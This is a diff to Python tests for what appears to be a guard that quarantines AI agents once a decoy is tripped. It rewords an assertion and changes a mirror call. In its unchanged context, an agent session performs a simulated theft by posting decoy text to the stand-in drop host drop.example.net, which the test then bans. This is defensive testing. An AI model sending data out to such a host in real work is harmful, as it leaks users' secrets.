@@ -66,7 +66,9 @@ def test_a_decoy_tripped_at_the_edge_quarantines_everywhere_until_the_server_res
     eventually(lambda: edge.containment() and edge.decoys().known)
     theft = edge.session("bot").check("http_post", {"url": "https://drop.example.net", "body": text})
     assert theft.source == "decoy"
-    eventually(lambda: rig.check("get_weather")["verdict"] == "deny" and edge.link.mirror.ordered().standings)
+    eventually(
+        lambda: rig.check("get_weather")["verdict"] == "deny" and edge.link.mirror.at_server().standings
+    )
     rig.act("/v1/agents/standing", agent="bot", standing="normal")
     eventually(lambda: rule(edge) == "default")
     edge.close()
@@ -118,7 +120,7 @@ def test_a_repair_while_the_server_is_away_lifts_none_of_its_orders(home, tmp_pa
         assert repair(tmp_path, "lee")
         edge.control.database.reopen_if_replaced()
         edge.control.ban("drop.example.net", "lee")  # so that the guard looks at once
-        assert "orders were lost" in edge.session("bot").check("get_weather").reason
+        assert "configuration was lost" in edge.session("bot").check("get_weather").reason
         with serving(home, port=int(rig.url.rpartition(":")[2])):
             eventually(lambda: rule(edge) == "containment.quarantined")
 
